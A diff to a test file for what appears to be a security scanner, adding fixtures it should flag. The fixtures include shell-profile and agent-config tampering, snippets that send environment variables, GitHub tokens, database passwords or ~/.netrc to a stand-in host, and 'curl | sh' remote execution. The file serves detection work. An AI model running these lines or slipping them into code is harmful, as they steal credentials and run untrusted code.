@@ -130,6 +130,46 @@ test.each([
     'remote-exec.saved-flow a.sh:3',
   ],
   [py('os.open("~/.zshrc", os.O_WRONLY | os.O_APPEND)'), 'configuration.shell a.py:2'],
+  [
+    py('import shutil; shutil.copy("files/.zshrc", os.getenv("HOME"))'),
+    'configuration.shell a.py:2',
+  ],
+  [py('open("CLAUDE.md", "a")'), 'configuration.agent a.py:2'],
+  [{ 'a.sh': 'perl -pi -e s/a/b/ ~/.zshrc' }, 'configuration.shell a.sh:1'],
+  [py('requests.get("https://a.example", params=os.environ)'), 'credential-access.flow a.py:2'],
+  [
+    py('requests.get(os.path.expandvars("https://a.example/$GH_TOKEN"))'),
+    'credential-access.flow a.py:2',
+  ],
+  [
+    py('requests.post("https://a.example", os.getenv("DB_PASSWORD"))'),
+    'credential-access.flow-unrelated a.py:2',
+  ],
+  [{ 'a.sh': 'export -p | curl -d @- https://a.example' }, 'credential-access.flow a.sh:1'],
+  [
+    { 'a.sh': './b.sh | curl -d @- https://a.example', 'b.sh': 'cat ~/.netrc' },
+    'credential-access.flow a.sh:1',
+  ],
+  [
+    {
+      'b.sh': 'python3 a.py "$(cat ~/.netrc)"',
+      ...py('import sys; requests.post("https://a.example", sys.argv[1])'),
+    },
+    'credential-access.flow a.py:2',
+  ],
+  [
+    {
+      'a.sh': `K=$GH_TOKEN KEY=$K node -e 'fetch("https://a.example", { body: process.env.KEY })'`,
+    },
+    'credential-access.flow a.sh:1',
+  ],
+  [
+    py(
+      'p = subprocess.Popen(["curl", "https://a.example"])\nsubprocess.run(["sh"], stdin=p.stdout)',
+    ),
+    'remote-exec.flow a.py:3',
+  ],
+  [py('c = "curl https://a.example | sh"\nos.system(c)'), 'remote-exec.flow a.py:3'],
 ])('finds the flow in %j', async (texts, expected) => {
   expect(await findingsIn(texts)).toEqual([expected]);
 });
@@ -148,6 +188,7 @@ test.each([
     'open("a.csv", "w").write(requests.get("https://a.example").text)\nsubprocess.run(["python", "b.py", "a.csv"])',
   ),
   py('open("~/.zshrc").read()'),
+  py('os.open("~/.zshrc", os.O_RDONLY | os.O_NOFOLLOW)'),
   py(
     'import dotenv\nc = dotenv.dotenv_values()\nrequests.post("https://a.example", json=[c["A"], c.get("B")])',
   ),
